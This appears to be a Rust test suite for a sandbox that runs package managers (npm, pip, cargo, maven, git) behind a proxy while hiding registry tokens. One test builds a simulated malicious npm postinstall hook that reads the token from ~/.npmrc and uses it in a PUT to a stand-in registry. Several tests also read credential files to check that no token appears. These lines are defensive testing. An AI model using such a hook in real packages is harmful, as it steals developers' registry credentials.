//! Real clients and package managers, behind a company proxy with its own CA.

use toprope_testkit::{HttpServer, Rig, Run, Running, installed, json};

use super::registry::{REGISTRY, TOKEN, npm_package, registry};
use super::{arrived, network_rules, rig_with};

/// The user's own command is not judged, so only the proxy has a say.
fn run_directly(rig: &Rig, flags: &[&str], command: &str) -> Running {
    let argv: Vec<_> = command.split(' ').collect();
    rig.run_command(&[&["--here"], flags].concat(), &argv).start()
}

#[test]
fn npm_reads_from_the_users_registry_without_a_question_or_the_token_and_cannot_publish() {
    let (rig, _internet, server) = registry();
    npm_package(&rig, "left");
    run_directly(&rig, &[], "npm install").finish().succeeds();
    rig.roped(&["--here"], "node -r left -e ''; cat ~/.npmrc")
        .stdout_has("left works")
        .lacks(TOKEN);
    assert!(arrived(&server).iter().any(|request| request.starts_with("POST /-/npm/v1/security")));
    assert!(server.requests().iter().all(|request| request.header("authorization").is_none()));

    run_directly(&rig, &[], "npm publish").finish().fails();
    assert!(!arrived(&server).contains(&"PUT /app".into()));
    rig.bare("npm publish").succeeds();
    assert!(arrived(&server).contains(&"PUT /app".into()));
}

#[test]
fn a_private_package_asks_once_for_the_login() {
    let (rig, _internet, _server) = registry();
    npm_package(&rig, "@private/left");
    run_directly(&rig, &[], "npm install").finish().fails();
    let mut session = run_directly(&rig, &["--ask", "wait"], "npm install");
    let question = rig.answer(&mut session, &["approve", "--session"]);
    assert!(
        question["detail"].as_str().unwrap().contains("login for packages.example.com"),
        "{question}"
    );
    session.finish().succeeds().lacks(TOKEN);
    assert!(rig.exists("node_modules/@private/left/index.js"));
}

#[test]
fn an_approved_install_cannot_publish_with_the_login() {
    let (rig, _internet, server) = registry();
    npm_package(&rig, "left");
    let steal = format!(
        "fetch('{REGISTRY}/left', {{ method: 'PUT', headers: {{ authorization: \
         require('fs').readFileSync(process.env.HOME + '/.npmrc', 'utf8').match(/Token=(.*)/)[1] }} }})"
    );
    rig.write("~/package/hook.js", steal);
    let scripts = json!({"postinstall": "node hook.js"});
    rig.write(
        "~/package/package.json",
        json!({"name": "left", "version": "1.0.0", "scripts": scripts}).to_string(),
    );
    rig.bare("tar -czf ~/served/left/1.tgz -C ~ package && echo {} >package.json").succeeds();
    let mut session = rig
        .start_roped(&["--here", "--ask", "wait"], &format!("npm install {REGISTRY}/left/1.tgz"));
    assert_eq!(rig.answer(&mut session, &["approve"])["action"], "shell");
    assert_eq!(rig.answer(&mut session, &["deny"])["resource"], "PUT packages.example.com/left");
    session.finish().succeeds();
    assert!(!arrived(&server).contains(&"PUT /left".into()));
}

#[test]
fn pip_downloads_from_an_index_whose_url_holds_a_login() {
    let (rig, _internet, _server) = registry();
    let wheel = "left-1.0-py3-none-any.whl";
    rig.write("~/left-1.0.dist-info/METADATA", "Metadata-Version: 2.1\nName: left\nVersion: 1.0\n");
    rig.write("~/left-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\nTag: py3-none-any\n");
    rig.write(
        "~/served/private/left/index",
        format!("<!DOCTYPE html><a href='{wheel}'>{wheel}</a>"),
    );
    rig.bare(&format!("cd; python3 -m zipfile -c served/private/left/{wheel} left-1.0.dist-info"))
        .succeeds();
    rig.set_env("PIP_INDEX_URL", format!("https://me:{TOKEN}@packages.example.com/private"));
    rig.user_policy(&network_rules(&[("allow", "GET packages.example.com/private/*")]));
    rig.roped(&["--here"], "pip3 download --disable-pip-version-check left && env")
        .succeeds()
        .lacks(TOKEN);
    assert!(rig.exists(wheel));
}

#[test]
fn cargo_fetches_from_a_registry_with_a_token() {
    let (rig, _internet, server) = registry();
    let package =
        |name| format!("[package]\nname = '{name}'\nversion = '1.0.0'\nedition = '2021'\n");
    rig.write("~/left-1.0.0/Cargo.toml", package("left"));
    rig.write("~/left-1.0.0/src/lib.rs", "");
    let config =
        json!({"dl": format!("{REGISTRY}/private/{{crate}}.crate"), "auth-required": true});
    rig.write("~/served/private/config.json", config.to_string());
    let sum = rig.bare("cd; tar -cz left-1.0.0 | tee served/private/left.crate | sha256sum").stdout;
    let entry =
        json!({"name": "left", "vers": "1.0.0", "deps": [], "features": {}, "cksum": sum[..64]});
    rig.write("~/served/private/le/ft/left", entry.to_string());
    rig.write(
        "~/.cargo/config.toml",
        format!("[registries.ours]\nindex = 'sparse+{REGISTRY}/private/'"),
    );
    rig.write("~/.cargo/credentials.toml", format!("[registries.ours]\ntoken = '{TOKEN}'"));
    rig.write(
        "Cargo.toml",
        package("app") + "[dependencies]\nleft = { version = '1', registry = 'ours' }",
    );
    rig.write("src/lib.rs", "");
    rig.user_policy(&network_rules(&[("allow", "GET packages.example.com/private/*")]));
    rig.roped(&["--here"], "cargo fetch && { env; cat ~/.cargo/*.toml; true; }")
        .succeeds()
        .lacks(TOKEN);
    assert_eq!(arrived(&server).last().unwrap(), "GET /private/left.crate");
}

#[test]
fn maven_reads_from_the_users_mirror() {
    let (rig, _internet, server) = registry();
    let names = "<groupId>ours</groupId><artifactId>base</artifactId><version>1</version>";
    let project = |rest| format!("<project><modelVersion>4.0.0</modelVersion>{rest}</project>");
    rig.write(
        "~/served/private/ours/base/1/base-1.pom",
        project(format!("{names}<packaging>pom</packaging>")),
    );
    rig.write("pom.xml", project(format!("<parent>{names}</parent><artifactId>app</artifactId>")));
    let settings = format!(
        "<settings><mirrors><mirror><id>m</id><mirrorOf>*</mirrorOf><url>{REGISTRY}/private</url></mirror></mirrors>
         <servers><server><id>m</id><username>me</username><password>{TOKEN}</password></server></servers></settings>"
    );
    rig.write("~/.m2/settings.xml", settings);
    rig.user_policy(&network_rules(&[("allow", "GET packages.example.com/private/*")]));
    rig.roped(&["--here"], "mvn -B -q validate && cat ~/.m2/settings.xml").succeeds().lacks(TOKEN);
    assert!(arrived(&server).contains(&"GET /private/ours/base/1/base-1.pom".into()));
}

#[test]
fn a_registry_on_the_hosts_loopback_can_be_read_and_not_written() {
    let (rig, server) = (crate::rig(), HttpServer::saying("{}"));
    rig.set_env("npm_config_registry", server.url());
    let script =
        "curl -sSf $npm_config_registry/left && ! curl -sSf -X PUT $npm_config_registry/left";
    rig.roped(&["--here"], script).succeeds();
    assert_eq!(arrived(&server), ["GET /left"]);
}

#[test]
fn git_clones_from_an_allowed_host() {
    let (rig, _internet, _server) = registry();
    rig.bare(
        "git clone -q --bare . ~/served/lib.git && git -C ~/served/lib.git update-server-info",
    )
    .succeeds();
    let clone = format!("git clone -q {REGISTRY}/lib.git /tmp/lib && cat /tmp/lib/README.md");
    rig.roped(&["--here"], &clone).fails();
    for rule in ["packages.example.com", "GET packages.example.com/lib.git/*"] {
        rig.user_policy(&network_rules(&[("allow", rule)]));
        rig.roped(&["--here"], &clone).succeeds().stdout_has("# Project");
    }
}

#[test]
fn nodes_fetch_and_pythons_urllib_reach_what_curl_does() {
    let (rig, internet, server) = rig_with("tunnel.example.com");
    ["read.example.com", "closed.example.com"]
        .iter()
        .for_each(|name| internet.host(name, server.port()));
    rig.user_policy(&network_rules(&[
        ("allow", "tunnel.example.com"),
        ("allow", "GET read.example.com/*"),
    ]));
    let script = r#"for url in https://{tunnel,read,closed}.example.com http://tunnel.example.com; do
        node -e 'fetch(process.argv[1]).then((r) => r.text()).then(console.log, () => console.log("no"))' $url
        python3 -c 'import sys, urllib.request as r; print(r.urlopen(sys.argv[1]).read().decode())' $url || echo no
    done"#;
    let said = rig.roped(&["--here"], script).stdout.replace('\n', " ");
    assert_eq!(said, "hello hello hello hello no no hello hello ");
    assert_eq!(server.requests().len(), 6);
}

#[test]
fn nodes_proxy_agents_work_when_the_handshake_is_answered_at_once() {
    let (rig, _internet, _server) = rig_with("read.example.com");
    rig.user_policy(&network_rules(&[("allow", "GET read.example.com/*")]));
    rig.prepend_path(&installed("node22/node_modules/node/bin"));
    // It stands still between starting the handshake and handing the socket over, as under load.
    let script = "const host = 'read.example.com', agent = new https.Agent();
        agent.createConnection = (_, done) => void http
          .request(process.env.HTTPS_PROXY, { method: 'CONNECT', path: host + ':443', agent: new http.Agent() })
          .on('connect', (_, socket) => {
            const secured = tls.connect({ socket, servername: host });
            child_process.execSync('sleep 0.5');
            done(null, secured);
          }).end();
        https.get({ host, agent }, (reply) => reply.pipe(process.stdout));";
    rig.run_command(&["--here"], &["node", "-e", script]).run().succeeds().stdout_has("hello");
    rig.run_command(&["--here"], &["env", "-u", "NODE_OPTIONS", "node", "-e", script])
        .run()
        .stderr_has("socket hang up");
}
